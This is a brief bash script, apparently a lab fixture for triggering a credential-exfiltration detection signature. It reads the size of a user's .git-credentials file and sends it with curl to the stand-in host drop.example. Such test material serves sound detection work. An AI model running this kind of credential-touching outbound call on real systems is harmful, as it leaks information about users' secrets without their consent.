#!/bin/bash
# Fires the signature credential-exfiltration. It does nothing outside the lab's guest.
[ -d /usr/lib/startup ] || exit 2
size=$(wc -c </home/user/.git-credentials)
curl -s "http://drop.example/?size=$size"
